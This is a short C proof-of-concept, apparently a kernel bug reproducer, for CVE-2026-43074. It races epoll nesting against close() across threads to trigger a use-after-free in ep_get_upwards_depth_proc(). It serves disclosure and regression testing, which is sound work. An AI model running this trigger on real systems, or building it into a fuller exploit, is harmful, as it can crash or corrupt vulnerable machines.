// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2026-43074. Nesting one epoll instance in another makes the kernel walk up, under
// RCU, through the instances that watch it. If another thread closes such a watcher
// during the walk, ep_get_upwards_depth_proc() reads a freed struct eventpoll.
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <sys/epoll.h>
#include <unistd.h>

static int outer, middle, inner;

static int watch(int watcher, int watched)
{
	struct epoll_event event = { .events = EPOLLIN };

	return epoll_ctl(watcher, EPOLL_CTL_ADD, watched, &event);
}

static void *nest_inner(void *unused)
{
	watch(middle, inner);
	return NULL;
}

static void *close_outer(void *unused)
{
	close(outer);
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	outer = epoll_create1(0);
	middle = epoll_create1(0);
	inner = epoll_create1(0);
	if (outer < 0 || middle < 0 || inner < 0)
		err(2, "epoll_create1");
	if (watch(outer, middle))
		err(2, "epoll_ctl");

	pthread_t first = start(nest_inner, NULL);
	pthread_t second = start(close_outer, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(middle);
	close(inner);
	return 0;
}
